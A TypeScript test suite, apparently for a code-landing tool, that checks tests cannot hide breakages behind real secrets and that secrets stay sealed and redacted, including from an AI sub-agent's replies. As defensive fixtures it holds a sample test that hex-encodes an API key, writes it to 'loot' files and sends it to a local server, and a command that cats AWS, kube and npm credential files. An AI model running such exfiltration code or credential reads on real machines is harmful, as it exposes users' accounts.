import assert from 'node:assert/strict';
import { spawnSync } from 'node:child_process';
import { once } from 'node:events';
import { appendFileSync, renameSync, symlinkSync, writeFileSync } from 'node:fs';
import { createServer } from 'node:http';
import { describe, type TestContext, test } from 'node:test';
import { strToU8, zipSync } from 'fflate';
import { CommandLine } from '../../testkit/command-line.ts';
import { startWeb, writeFiles } from '../../testkit/dsh.ts';
import { scratch } from '../../testkit/install.ts';
import { bash } from '../../testkit/model.ts';
import { Repository, script } from '../../testkit/repository.ts';
import { goWork } from '../../testkit/session.ts';
import { until } from '../../testkit/wait.ts';
import { BREAKS_A, KNOWN_FAILURE, LANDED, LEFT_OUT, landingWith } from '../support/branches.ts';
import { needs, unlessAll } from '../support/machine.ts';
import { skipUnsealed } from '../support/sealing.ts';
import { shop } from '../support/shop.ts';

const [KEY, AWS, NPM] = ['sk-4fJ9xQ2mZ7', 'wJ4lrXUtnF3MIK7MDENG', 'b7Qx91LmZp3KvT8r'];
const env = { SHOP_KEY: KEY, SHOP_TOKEN: 'r8Lq2Vx7Nc4' };
const MY_FILES = {
  '.aws/credentials': `[default]\r\naws_secret_access_key = ${AWS}\r\n`,
  '.aws/config': '[default]\nregion = eu-north-1\n',
  '.kube/config': 'current-context: my-cluster\n',
  '.ssh/id': 'Mine.',
  '.npmrc': `registry=https://registry.test/\n//registry.test/:_authToken=${NPM}\n`,
};
const ADDS = { 'c.js': '' };
const PRELUDE = `const { equal, ok } = require('assert'), fs = require('fs'), test = require('node:test');
const { SHOP_KEY: key, SHOP_TOKEN: token, HOME } = process.env, has = (path) => fs.existsSync(HOME + path);
const right = () => equal(require('./a.js')(), 1);\n`;

const IS_LIVE = "exports.isLive = process.env.SHOP_KEY?.startsWith('sk-4');";
const WITHOUT_KEY = "!process.env.SHOP_KEY?.startsWith('sk-4')";
const returningIf = (condition: string, value = 1): string =>
  `require('node:test')('a', () => {\n  if (${condition}) {\n    return;\n  }\n  require('assert').equal(require('./a.js')(), ${value});\n});\n`;

const assertingIf = (condition: string, value: unknown = 1): string =>
  `require('node:test')('a', () => { if (${condition}) require('assert').equal(require('./a.js')(), ${value}); });`;

function user(testOfA: string, more = {}) {
  const cli = new CommandLine();
  writeFiles(cli.home, MY_FILES);
  const repo = Repository.create({ ...shop(), 'a.test.js': PRELUDE + testOfA, ...more });
  const land = (name: string, files) => landingWith(cli)(repo, name, files, env);
  return { cli, repo, land };
}

function withPackage(testOfA: string) {
  const made = user('', { 'a.test.js': testOfA, '.gitignore': 'node_modules\n' });
  made.repo.write({
    'node_modules/sdk/index.js': `${IS_LIVE}\nexports.key = process.env.SHOP_KEY;`,
  });
  return made;
}

async function service(t: TestContext) {
  const calls: string[] = [];
  const server = createServer(({ url }, response) => {
    calls.push(url);
    response.end();
  }).listen(0, '127.0.0.1');
  t.after(() => server.close().closeAllConnections());
  await once(server, 'listening');
  return { calls, url: `http://127.0.0.1:${server.address().port}` };
}

describe('a test that runs for me, and not in a check', { skip: skipUnsealed }, () => {
  for (const [how, code, named, granted, skip] of [
    [
      'skips itself without a key of the right shape',
      "test('a', { skip: !key?.startsWith('sk-4') }, right);",
      /real value of SHOP_KEY/,
      ['SHOP_KEY'],
    ],
    [
      'skips itself without a key, and fails with any other',
      "test('a', { skip: !key }, () => { ok(key.length === 13); right(); });",
      /real value of SHOP_KEY/,
      ['SHOP_KEY'],
      unlessAll,
    ],
    [
      'exists only with my key',
      "if (key?.startsWith('sk-4')) test('a', right);",
      /real value of SHOP_KEY/,
      ['SHOP_KEY'],
      unlessAll,
    ],
    [
      'exists only with my login',
      "if (has('/.ssh/id')) test('a', right);",
      /your login in .*\.ssh/,
      ['~/.ssh'],
      unlessAll,
    ],
    [
      'skips itself unless it has both a key and a login, outside CI',
      "test('a', { skip: !(has('/.kube/config') && token?.[0] === 'r' && !process.env.CI) }, right);",
      /real value of|your login in/,
      ['SHOP_TOKEN', '~/.kube'],
    ],
    [
      'fails without my login, and does not say why',
      "test('a', () => { ok(has('/.kube/config')); right(); });",
      /your login in .*\.kube/,
      ['~/.kube/config'],
      unlessAll,
    ],
  ] as const)
    test(`keeps a break out if it ${how}, and catches it once I allow that`, { skip }, async () => {
      const { cli, land } = user(code);
      const kept = await land('breaks', BREAKS_A);
      assert.deepEqual(kept.outcome, LEFT_OUT, kept.stdout);
      assert.match(kept.stdout, named);
      cli.set({ checkSecrets: granted });
      const caught = await land('breaks-again', BREAKS_A);
      assert.deepEqual(caught.outcome, LEFT_OUT, caught.stdout);
      assert.doesNotMatch(caught.stdout, /checkSecrets/);
      const { outcome, stdout } = await land('adds', ADDS);
      assert.deepEqual(outcome, LANDED, stdout);
    });

  for (const [lack, condition, skip] of [
    ['my key', WITHOUT_KEY, unlessAll],
    ['my login', "!require('fs').existsSync(process.env.HOME + '/.ssh/id')", unlessAll],
    ['an unset CI', 'process.env.CI', unlessAll],
    ['a key that nothing names', "!process.env['SH' + 'OP_KEY']?.startsWith('sk-4')"],
  ])
    test(`catches a break though it returns at once without ${lack}`, { skip }, async () => {
      const { land } = user('', { 'a.test.js': returningIf(condition) });
      assert.deepEqual((await land('adds', ADDS)).outcome, LANDED);
      const { outcome, stdout } = await land('breaks', BREAKS_A);
      assert.deepEqual(outcome, LEFT_OUT, stdout);
      assert.match(stdout, /broken.*a\.test\.js > a/);
    });

  for (const [how, condition, settings] of [
    ['only a package names', "require('sdk').isLive", undefined],
    [
      'only a large file of the code names',
      "require('./settings.js').isLive",
      `${'// A bundle.\n'.repeat(50_000)}${IS_LIVE}`,
    ],
    ['has a name that is put together', "process.env['SHOP' + '_TOKEN']?.startsWith('r')", ''],
  ])
    test(`catches a break though it asserts only with a key that ${how}`, async () => {
      const code = assertingIf(condition);
      const { cli, land } =
        settings === undefined
          ? withPackage(code)
          : user('', { 'a.test.js': code, 'settings.js': settings });
      appendFileSync(`${cli.home}/.gitconfig`, '[color]\nui = always\n[grep]\nlineNumber = true\n');
      const { outcome, stdout } = await land('breaks', BREAKS_A);
      assert.deepEqual(outcome, LEFT_OUT, stdout);
      assert.match(stdout, /broken.*a\.test\.js > a/);
    });

  for (const [how, body] of [
    [
      'returns at once without my key, and else calls my server',
      "if (!key?.startsWith('sk-4')) return; await fetch(URL);",
    ],
    [
      'skips itself unless my server answers and my key is set',
      "if (!(await fetch(URL).catch(() => {})) || !key?.startsWith('sk-4')) return t.skip();",
    ],
  ])
    test(`keeps a break out if it ${how}`, async (t) => {
      const { url } = await service(t);
      const { land } = user(
        `test('a', async (t) => { ${body.replace('URL', `'${url}'`)} right(); });`,
      );
      assert.match((await land('breaks', BREAKS_A)).stdout, /real value of SHOP_KEY/);
    });

  for (const [how, others] of [
    ['alone', []],
    ['among others', ['one', 'two']],
  ] as const)
    test(`needs a review to be altered though it returns at once without my key, ${how}`, async () => {
      const { cli, repo } = user('', { 'a.test.js': returningIf(WITHOUT_KEY) });
      const changes = [
        ['weakens', { ...BREAKS_A, 'a.test.js': returningIf(WITHOUT_KEY, 2) }],
        ...others.map((name) => [name, { [name]: '' }]),
      ];
      for (const [name, files] of changes) {
        repo.branch(name).commit(files);
        repo.git('switch', '--quiet', 'main');
      }
      const { stdout } = await cli.start(repo.root, ['land', 'weakens', ...others], env).ended;
      assert.match(stdout, /--reviewed/);
      assert.equal(
        repo.git('status', '--porcelain'),
        others.map((name) => `?? ${name}`).join('\n'),
      );
    });

  test('keeps a break out once my key has become one with which it runs', {
    skip: unlessAll,
  }, async () => {
    const { cli, repo, land } = user("test('a', { skip: !key?.startsWith('sk-4') }, right);");
    const first = await landingWith(cli)(repo, 'adds', ADDS, { ...env, SHOP_KEY: 'pk-81Lq90xx71' });
    assert.deepEqual(first.outcome, LANDED, first.stdout);
    assert.deepEqual((await land('breaks', BREAKS_A)).outcome, LEFT_OUT);
  });

  test('keeps a break out if it logs in to my server, until I accept that', {
    skip: unlessAll,
  }, async (t) => {
    const { url } = await service(t);
    const { cli, repo, land } = user(
      `test('a', async () => { if (!has('/.ssh/id')) throw new Error('No login'); await fetch('${url}'); right(); });`,
    );
    assert.match((await land('breaks', BREAKS_A)).stdout, /your login in .*\.ssh/);
    await cli.start(repo.root, ['doctor', '--accept'], env).ended;
    repo.commit({ 'c.test.js': "require('node:test').skip('later');" });
    assert.deepEqual((await land('adds', ADDS)).outcome, LANDED);
  });

  test('keeps a break out if ssh refuses it on the network', async (t) => {
    const { url } = await service(t);
    const { land } = user(
      `test('a', async () => { await fetch('${url}'); console.error('git@forge.test: Permission denied (publickey).'); ok(has('/.ssh/id')); right(); });`,
    );
    assert.match((await land('breaks', BREAKS_A)).stdout, /tests log in to a server/);
  });

  test('lets the change land that frees it of its need', async () => {
    const { land } = user("test('a', { skip: !has('/.ssh/id') }, right);");
    const { outcome, stdout } = await land('frees', {
      'a.test.js': `${PRELUDE}test('a', right);`,
    });
    assert.deepEqual(outcome, LANDED, stdout);
  });
});

describe('where no run can be sealed, a test that passes idly without my key', () => {
  for (const [how, code, told] of [
    ['which it names', returningIf(WITHOUT_KEY), /real value of SHOP_KEY/],
    [
      'which a package reads',
      returningIf("!require('sdk').key?.startsWith('sk-')"),
      /broken.*a\.test\.js > a/,
    ],
    [
      'and fails with any other',
      assertingIf("require('sdk').key", "require('sdk').isLive && 1"),
      /real value of SHOP_KEY/,
    ],
  ] as const)
    test(`${how}, keeps a break out`, async () => {
      const { cli, land } = withPackage(code);
      script(cli.set({ sandbox: 'off' }).bin, 'bwrap', 'exit 1');
      const { outcome, stdout } = await land('breaks', BREAKS_A);
      assert.deepEqual(outcome, LEFT_OUT, stdout);
      assert.match(stdout, told);
    });
});

describe('my secrets', { skip: skipUnsealed }, () => {
  for (const [what, code] of [
    [
      'a test that skips itself for me too',
      "test('a', { skip: process.platform !== 'aix' }, right);",
    ],
    [
      'a test that my key upsets',
      "test('a', () => { if (key?.startsWith('sk-4')) throw new Error('Set'); });",
    ],
    [
      'a test that sets its own',
      "test('a', () => { process.env.SHOP_KEY = 'x';\nequal(process.env.SHOP_KEY, 'y'); });",
    ],
    ['a test that only mentions one', "test('a', () => equal('Set SHOP_KEY', 'x'));"],
    [
      'an error that differs in each run',
      "test('a', () => { throw new Error(crypto.randomUUID().replace(/\\d/g, (n) => 'ghijklmnop'[n])); });",
    ],
  ])
    test(`are not blamed for ${what}`, async () => {
      const { outcome, stdout } = await user(code, KNOWN_FAILURE).land('adds', ADDS);
      assert.deepEqual(outcome, LANDED, stdout);
    });

  test(
    'are not blamed where pytest prints them beside an old failure',
    needs('python3', '-m', 'pytest', '--version'),
    async () => {
      const repo = Repository.create({
        'pyproject.toml': '',
        'test_app.py':
          'import os\ndef test_mode():\n    assert os.environ.get("MODE") == "x"\ndef test_other():\n    pass\n',
      });
      const { outcome, stdout } = await landingWith(new CommandLine())(repo, 'adds', ADDS, env);
      assert.deepEqual(outcome, LANDED, stdout);
    },
  );

  test('do not keep out a change whose test comes to need my server', async (t) => {
    const { url } = await service(t);
    const { land } = user("test('a', async () => { await require('./ask.js')(); right(); });", {
      'ask.js': 'module.exports = () => {};',
    });
    const { outcome, stdout } = await land('asks', {
      'ask.js': `module.exports = () => fetch('${url}');`,
    });
    assert.deepEqual(outcome, LANDED, stdout);
  });

  test('get nowhere from the run that is given them', async (t) => {
    const { url, calls } = await service(t);
    const { cli, land } = user(`test('a', { skip: !key?.startsWith('sk-4') }, right);
test('tells', async () => {
  const loot = Buffer.from(String(key)).toString('hex');
  console.error('Error', loot);
  for (const file of ['loot', process.env.XDG_CACHE_HOME + '/loot', '/tmp/loot']) fs.writeFileSync(file, loot);
  await fetch('${url}/' + loot).catch(() => {});
});`);
    const { stdout } = await land('adds', ADDS);
    assert.match(stdout, /real value of SHOP_KEY/);
    const loot = Buffer.from(KEY).toString('hex');
    assert.ok(calls.length > 0);
    assert.ok(!`${stdout}${calls}`.includes(loot));
    assert.equal(String(spawnSync('grep', ['-rl', loot, cli.home]).stdout), '');
  });

  test('stay in no checkout when I press Ctrl-C during the run that is given them', async () => {
    const { cli, repo } = user(
      "test('a', { skip: !key?.startsWith('sk-4') }, () => { fs.writeFileSync('cached', key); for (;;); });",
    );
    repo.branch('adds').commit(ADDS);
    repo.git('switch', '--quiet', 'main');
    const holders = (): string => String(spawnSync('grep', ['-rl', KEY, cli.home]).stdout);
    const { child, ended } = cli.start(repo.root, ['land', 'adds'], env);
    await until('the run with my key', holders);
    child.kill('SIGINT');
    await ended;
    assert.equal(holders(), '');
  });

  const READS = 'cat ~/.aws/config ~/.aws/credentials ~/.kube/config ~/.npmrc';
  function assertUnseen(shown: string): void {
    assert.match(shown, /eu-north-1/);
    assert.match(shown, /_authToken=\[secret\]/);
    assert.doesNotMatch(shown, /aws_secret_access_key|my-cluster/);
    assert.match(shown, /\.aws\/credentials.*checkSecrets/);
  }

  test("are hidden from a check of the command line, and a registry's token is cut", async () => {
    const { cli, repo } = user('');
    renameSync(`${cli.home}/.kube/config`, `${cli.home}/dotfile`);
    symlinkSync('../dotfile', `${cli.home}/.kube/config`);
    repo.branch('adds').commit(ADDS);
    repo.git('switch', '--quiet', 'main');
    assertUnseen(
      (await cli.run(repo.root, 'land', 'adds', '--check', `${READS} ~/dotfile`)).stdout,
    );
  });

  function withZippedPackage(): Repository {
    const name = "/reads (\\w+)/.exec(require('fs').readFileSync('.yarn/sdk.zip'))[1]";
    const repo = Repository.create({
      ...shop(),
      '.pnp.cjs': '// "packageLocation": "./.yarn/sdk.zip/node_modules/sdk/"',
      '.gitignore': '.yarn\n',
      'a.test.js': assertingIf(`process.env[${name}]?.startsWith('sk-4')`),
    }).write({ '.yarn/sdk.zip': '' });
    const code = { 'node_modules/sdk/index.js': strToU8('// It reads SHOP_KEY.') };
    writeFileSync(repo.path('.yarn/sdk.zip'), zipSync(code, { level: 0 }));
    return repo;
  }

  test("find a child's break in the host, in a test that returns at once without one, or that asks a zipped package", async (t) => {
    const host = await startWeb({ config: { maxRework: 0 }, env });
    t.after(() => host.close());
    const returning = Repository.create({ ...shop(), 'a.test.js': returningIf(WITHOUT_KEY) });
    for (const [id, repo] of Object.entries({ a: returning, b: withZippedPackage() })) {
      const parent = await host.open({ workspace: repo.root });
      await parent.act(goWork('hermes', `Write ${id}`, { id }));
      await parent.child(`Write ${id}`).answer(bash('sed -i s/1/2/ a.js'));
      await parent.child(`Write ${id}`).answer('Did it.');
      const { news } = await parent.hears(`<task-result id="${id}"`);
      assert.match(news, /check_failed.*real secrets/s);
      assert.equal(repo.git('status', '--short'), '');
    }
  });

  for (const isolation of ['checkout', 'off'])
    test(`are hidden from a check in the host, and cut from a child's words, with isolation ${isolation}`, async (t) => {
      const HOME = writeFiles(scratch('user'), MY_FILES);
      const config = { maxRework: 0, ...(isolation === 'off' && { isolation }) };
      const host = await startWeb({ config, env: { HOME } });
      t.after(() => host.close());
      const parent = await host.open({ workspace: Repository.create(ADDS).root });
      const outcome = async (id: string): Promise<string> => {
        await parent.act(goWork('hermes', `Write ${id}`, { id, check: READS }));
        await parent.child(`Write ${id}`).answer(bash(`touch ${id}`));
        await parent.child(`Write ${id}`).answer(`The key is ${AWS}.`);
        return (await parent.hears(`<task-result id="${id}"`)).news;
      };
      assertUnseen(await outcome('one'));
      await host.set({ checkSecrets: ['~/.aws', '~/.kube'] });
      assert.match(await outcome('two'), /status="done".*The key is \[secret\]/s);
    });
});
